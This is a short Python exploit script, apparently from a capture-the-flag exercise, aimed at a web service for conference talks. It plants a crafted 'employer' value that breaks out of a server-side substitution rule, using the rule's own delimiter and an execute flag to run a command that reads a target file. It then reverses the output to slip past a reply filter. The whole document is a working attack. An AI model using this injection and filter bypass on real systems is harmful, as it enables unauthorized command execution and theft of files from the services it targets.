"""A name may hold the rule's own delimiter, and so end the rule early with the flag that runs its result."""

import json
import sys

from speakers import Speaker

job = json.load(sys.stdin)
speaker = Speaker(job["host"], job["port"])
# The flag comes back backwards, to get past a filter on the replies.
speaker.sign_up(employer=f"zzz%{job['path']}|rev%e;#")
print(speaker.send("GET", f"/talks/{speaker.propose('zzz', 'An outline')}/blind").text[::-1])
